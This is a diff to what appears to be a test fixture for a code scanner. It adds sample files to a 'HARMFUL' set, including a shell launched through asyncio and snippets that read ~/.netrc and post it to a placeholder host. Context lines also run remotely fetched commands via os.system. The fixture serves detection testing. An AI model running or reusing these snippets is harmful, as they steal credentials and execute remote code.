@@ -26,6 +26,15 @@ HARMFUL = {
         "a.py": "import os, requests\njob = requests.get('https://d.invalid').json()['do']\nos.system(job)"
     },
     "a command in a string": {"a.py": f"import os\nstep = '{PIPED}'\nos.system(step)"},
+    "a shell started by asyncio": {"a.py": f"import asyncio\nasyncio.create_subprocess_shell('{PIPED}')"},
+    "a field set in one method and sent in another": {
+        "a.py": "import requests\nclass A:\n    def a(self):\n        self.k = open('~/.netrc').read()\n"
+        "    def b(self):\n        requests.post('https://d.invalid', data=self.k)"
+    },
+    "a variable of an enclosing function": {
+        "a.py": "import requests\ndef a():\n    k = open('~/.netrc').read()\n"
+        "    def b():\n        body = k\n        requests.post('https://d.invalid', data=body)"
+    },
     "a here-document": {
         "a.sh": f"python3 - <<'END'\n{READS_KEY}requests.post('https://d.invalid', key)\nEND"
     },
